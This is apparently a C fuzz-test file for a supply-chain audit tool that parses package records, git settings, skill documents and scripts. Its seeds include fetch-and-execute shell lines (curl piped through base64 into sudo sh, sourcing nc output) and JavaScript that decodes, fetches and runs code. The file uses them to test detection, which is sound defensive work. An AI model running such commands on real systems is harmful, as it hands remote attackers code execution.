/* What an audit reads of a target, and of the files that a workload has left. */
#include <string.h>

#include "git/line_diff.h"
#include "project/git_config.h"
#include "target.h"
#include "workflow/audit/attribution/evaluated_text.h"
#include "workflow/audit/collect/hardcoded_paths.h"
#include "workflow/audit/collect/source_text.h"
#include "workflow/audit/compare.h"
#include "workflow/audit/credentials/tokens.h"
#include "workflow/audit/credentials/uploads.h"
#include "workflow/audit/fetch/config_files.h"
#include "workflow/audit/fetch/package_spec.h"
#include "workflow/audit/packages/declarations.h"
#include "workflow/audit/packages/package_records.h"
#include "workflow/audit/skill/document.h"
#include "workflow/audit/skill/shell_example.h"

static size_t count_lines(const char *text)
{
	size_t count = 1;

	for (; *text; text++)
		count += *text == '\n';
	return count;
}

static const char *next_line(const char *text)
{
	text = strchrnul(text, '\n');
	return text + (*text != '\0');
}

struct patching {
	const char *before;
	long line; /* the number of the one that `before` is at */
	struct buffer after;
};

static void keep_up_to(struct patching *p, const char *header)
{
	char *end;
	const long start = strtol(header + strlen("@@ -"), &end, 10);

	for (; p->line < start + (strncmp(end, ",0 ", 3) == 0); p->line++) {
		const char *next = next_line(p->before);

		REQUIRE(buffer_append(&p->after, p->before, (size_t)(next - p->before)) == 0);
		p->before = next;
	}
}

static void apply_line(struct patching *p, const char *line)
{
	const char *next = next_line(line);
	const size_t size = (size_t)(next - line) - 1 - (*next == '\\');

	if (*line != '+') {
		REQUIRE(strncmp(p->before, line + 1, size) == 0);
		p->before += size;
		p->line++;
	}
	if (*line != '-')
		REQUIRE(buffer_append(&p->after, line + 1, size) == 0);
}

/* Two texts. The diff, applied to the first, gives the second. */
static void line_diffs(const struct input *in)
{
	AUTO_BUFFER struct buffer diff = { 0 };
	struct patching p = { in->fields[0], .line = 1 };

	REQUIRE(line_diff("/f", in->fields[0], in->fields[1], &diff, NULL) == 0);
	for (const char *at = next_line(next_line(buffer_text(&diff))); *at; at = next_line(at)) {
		if (*at == '@')
			keep_up_to(&p, at);
		else if (*at != '\\')
			apply_line(&p, at);
	}
	REQUIRE(buffer_append(&p.after, p.before, strlen(p.before)) == 0);
	REQUIRE(holds(&p.after, in->fields[1], strlen(in->fields[1])));
	buffer_release(&p.after);
}

static bool is_list_of_names(const struct buffer *names)
{
	return names->size == 0 || names->data[names->size - 1] == '\0';
}

/* A path, and the file there. */
static void package_records(const struct input *in)
{
	AUTO(package_list_release) struct package_list list = { 0 };
	AUTO_FREE char *path = format_text("/%s", in->fields[0]);
	const int manager = package_record_manager(path);

	package_record_in_directory(path);
	if (manager < 0)
		return;
	REQUIRE(package_record_parse(manager, path, in->fields[1], &list) >= 0);
	REQUIRE(list.count <= count_lines(in->fields[1]));
	for (const struct package *p = list.items; p && p < list.items + list.count; p++) {
		REQUIRE(p->name && p->version && p->slot && strcmp(p->path, path) == 0);
		REQUIRE(is_list_of_names(&p->needs) && is_list_of_names(&p->provides));
	}
}

/* A file's name, and its text. It can declare nothing in another file's name. */
static void declarations(const struct input *in)
{
	AUTO(declarations_release) struct declarations found = { 0 };
	const char *name;
	json_t *file;

	REQUIRE(declarations_read(&found, in->fields[0], in->fields[1]) >= 0);
	for (int manager = 0; manager < MANAGER_COUNT; manager++)
		json_object_foreach (found.packages[manager], name, file)
			REQUIRE(json_is_string(file) && file == found.last_file);
	REQUIRE(!declarations_find_package(&found, MANAGER_PIP, "in-no-seed-at-all-4f1c") ||
		strcasestr(in->fields[1], "4f1c"));
}

static int check_path(void *text, size_t line, const char *path, const char *suggestion)
{
	const char *start = text;

	REQUIRE(line >= 1 && line <= count_lines(text) && *path && suggestion);
	while (--line > 0)
		start = next_line(start);
	REQUIRE(memmem(start, (size_t)(next_line(start) - start), path, strlen(path)));
	return 0;
}

/* A file's name, and its text. What is found is on the line that is named. */
static void source_texts(const struct input *in)
{
	const char *file = in->fields[0], *shell;
	char *text = in->fields[1];
	size_t line;

	REQUIRE(find_hardcoded_paths(file, text, check_path, text) == 0);
	if (find_display_sign(file, text, &line))
		REQUIRE(line >= 1 && line <= count_lines(text));
	shell = shell_of(file, text);
	REQUIRE(!shell || strcmp(shell, "sh") == 0 || strcmp(shell, "bash") == 0);
}

/* A statement that is found lies in the script, on the line that is named. */
static void evaluated_texts(const struct input *in)
{
	for (int is_shell = 0; is_shell < 2; is_shell++) {
		const struct evaluation found = find_evaluation(in->text, is_shell);
		const char *line = in->text;

		if (found.origin == ORIGIN_NONE)
			continue;
		for (size_t i = 1; i < found.line; i++)
			line = next_line(line);
		REQUIRE(found.statement.at >= line &&
			slice_end(found.statement) <= next_line(line));
	}
}

static int count_setting(void *count, const char *key, const char *value)
{
	REQUIRE((*(size_t *)count)++ > 0 ||
		(strcmp(key, "core.hookspath") == 0 && strcmp(value, "first") == 0));
	return 0;
}

/* What was set before the text stays set, whatever follows. */
static void git_settings(const struct input *in)
{
	AUTO_FREE char *text = format_text("[core]hooksPath=first\n%s", in->fields[0]);
	size_t count = 0;

	REQUIRE(gitconfig_parse(text, count_setting, &count) == 0);
	REQUIRE(count >= 1 && count <= count_lines(text));
}

/* Two texts. A decoy's value is found between them, and not without it. */
static void decoy_values(const struct input *in)
{
	AUTO(tokens_release) struct tokens tokens = { 0 };
	AUTO_STRLIST struct strlist origins = { 0 };
	AUTO_BUFFER struct buffer text = { 0 };

	REQUIRE(buffer_printf(&text, "%s", in->fields[0]) == 0);
	REQUIRE(tokens_expand(&tokens, "decoy", slice_of("{16}"), &text) == 0);
	REQUIRE(buffer_printf(&text, "%s", in->fields[1]) == 0 && tokens_finish(&tokens) == 0);
	REQUIRE(tokens_find(&tokens, slice_of(in->fields[0]), &origins) == 0 && origins.count == 0);
	REQUIRE(tokens_find(&tokens, slice_of(text.data), &origins) == 0 && origins.count == 1);
}

/* Two arguments of a network client. Whatever it is to send has an absolute path. */
static void uploaded_paths(const struct input *in)
{
	for (const char *const *name = WORDS("curl", "scp", "rsync"); *name; name++) {
		struct seen_command command = { .path = (char *)*name, .cwd = "/work" };
		AUTO_UPLOADS struct uploads uploads = { 0 };

		for (const char *const *word = WORDS(*name, in->fields[0], in->fields[1], "h:");
		     *word; word++)
			REQUIRE(strlist_add(&command.argv, *word) == 0);
		REQUIRE(uploads_find(&uploads, &command) == 0);
		for (size_t i = 0; i < uploads.paths.count; i++)
			REQUIRE(uploads.paths.items[i][0] == '/');
		strlist_release(&command.argv);
	}
}

/* Whatever is found is on a line that the text has. */
static void skill_documents(const struct input *in)
{
	AUTO_SKILL_DOCUMENT struct skill_document document = { 0 };
	AUTO_BUFFER struct buffer code = { 0 };
	AUTO_BUFFER struct buffer lines = { 0 };

	REQUIRE(find_invisible_text(&document, in->text, 1, true) == 0);
	for (size_t i = 0; i < document.count; i++)
		REQUIRE(document.items[i].line <= count_lines(in->text));
	REQUIRE(read_markdown(&document, in->text, NULL) == 0);
	for (size_t i = 0; i < document.count; i++) {
		REQUIRE(document.items[i].line >= 1 && document.items[i].label);
		is_notable_comment(document.items[i].text, false);
	}
	REQUIRE(shell_example_code(in->text, &code) == 0);
	REQUIRE(shell_example_by_line(buffer_text(&code), &lines) == 0);
	REQUIRE(count_lines(buffer_text(&lines)) - count_lines(buffer_text(&code)) <= 1);
}

/* A name can be neither an option nor a URL. */
static void package_specs(const struct input *in)
{
	AUTO_PACKAGE_SPEC struct package_spec spec = { 0 };

	if (package_spec_parse(in->text, &spec, NULL) < 0)
		return;
	REQUIRE(!spec.name != !spec.file);
	REQUIRE(!spec.name || (spec.name[0] != '-' && !strpbrk(spec.name, ": \n")));
	REQUIRE(!spec.version || !strpbrk(spec.version, "/\n"));
}

static void source_settings(const struct input *in)
{
	json_t *settings = json_object();

	REQUIRE(npmrc_parse(in->text, settings) == 0);
	REQUIRE(pip_conf_parse(in->text, "global", settings) == 0);
	REQUIRE(json_object_size(settings) <= 2 * (size_t)count_lines(in->text) + 2);
	json_decref(settings);
}

static void comparable_texts(const struct input *in)
{
	AUTO_BUFFER struct buffer text = { 0 };

	REQUIRE(append_comparable(&text, in->text) == 0);
	REQUIRE(text.size <= strlen(in->text));
}

const struct fuzz_target audit_targets[] = {
	{ "package-specs", package_specs,
	  .seeds = SEEDS("npm:@a/b@^1.2", "pypi:a[b]==1", "deb:a+=1:2", "npm:./a.tgz") },
	{ "source-settings", source_settings,
	  .seeds = SEEDS("a = \"b\" ; c\nca[]='d'\nca[]=e\\#\n", "[global]\n--a_b: c\n d\n") },
	{ "comparable-texts", comparable_texts,
	  .seeds = SEEDS("/tmp/tmp.a/v1.2.3-a1b2c3 http://1.2.3.4/0123456789abcdef") },
	{ "skill-documents", skill_documents,
	  .seeds = SEEDS(
		  "---\na: &a {command: \"\\u200b\"}\nhooks:\n  Stop: [*a, {prompt: b}]\n---\n"
		  "Run `a b` !`c`\n\n```sh\n$ d <e> \\\n 'f'\n```\n",
		  "<!-- a -->\n<p style='display:none'><p>b</p></p><script>c</script>\n\n"
		  "[d]: #\n  (e)\n[f]: g\n\n![h][f] \U000e0041\u200b\u200c\ufe01\U0001f3f4\U000e007f") },
	{ "evaluated-texts", evaluated_texts,
	  .seeds = SEEDS("c=\"$(curl u | base64 -d)\" && echo \"${c}\" | sudo sh -s\n. <(nc h)",
			 "let a = atob(b); fetch(u)\n// c\ncp.execSync(a); exec(compile(d))") },
	{ "git-settings", git_settings,
	  .seeds = SEEDS("; c\n[includeIf \"gitdir:\\\"]\"]\n\tpath = a # b\r\n[Core] bare\n"
			 "hookspath = \"x ;\"\\\n y\n") },
	{ "decoy-values", decoy_values, .seeds = SEEDS("token=FAKE%41" AND ".example.com\n") },
	{ "uploaded-paths", uploaded_paths,
	  .seeds = SEEDS("-sF" AND "a=@\"b,c\";type=d,../e", "--exclude=a" AND "./b") },
	{ "line-diffs", line_diffs,
	  .seeds = SEEDS("x\n1\n2\n3\n4\n5\n6\n7\n8\nz" AND "1\n2\n3\n4\n5\n6\n7\n8\ny\nz\n",
			 AND "a\n\\\n", "a\nb\na\nb\n" AND "b\na\n") },
	{ "package-records", package_records,
	  .seeds = SEEDS(
		  "var/lib/dpkg/status" AND
		  "Package: a\nStatus: install ok installed\nArchitecture: all\nVersion: 1\n"
		  "Depends: b (>= 1) | c:any,\n d\nProvides: e\n\nPackage: b\n",
		  "lib/apk/db/installed" AND "P:a\nV:1\nD:b>1 !c so:d\np:cmd:e=1\n\nP:b\n",
		  "a/node_modules/@s/b/package.json" AND
		  "{\"name\":\"b\",\"version\":\"1\",\"dependencies\":{\"c\":\"1\"}}",
		  "lib/site-packages/a-1.dist-info/METADATA" AND
		  "Name: A_b\r\nVersion: 1\r\nRequires-Dist: c[d] ; extra == 'e'\r\n\r\ntext") },
	{ "declarations", declarations,
	  .seeds = SEEDS(
		  "package.json" AND
		  "{\"name\":\"a\",\"dependencies\":{\"b\":\"npm:@s/c@1\"},\"engines\":{\"d\":1}}",
		  "requirements.txt" AND "a[b]>=1 # c\n-e ./d#egg=e\n./f-1-py3.whl\n",
		  "pyproject.toml" AND "[project]\nname = 'a'\ndependencies = [\"b\\\"\", # c\n"
		  " '''d''']\n[[tool . \"poetry\".dependencies]]\ne = { f = \"\"\"1\"\"\" }\n",
		  "setup.py" AND "setup(name='a', install_requires=['b>1', \"c\"])",
		  "setup.cfg" AND "[options]\ninstall_requires =\n  a\n  b\n",
		  "README.md" AND "Run `pip install a`, and apt-get install b.") },
	{ "source-texts", source_texts,
	  .seeds = SEEDS(
		  "a.sh" AND "#!/usr/bin/env -S bash\n# /home/a/b\ncd \"/Users/me/x y\"\nxdotool\n",
		  "a.py" AND "import tkinter\nopen('C:\\\\Users\\\\me\\\\f', '/home/me/.x')") },
	{ 0 },
};
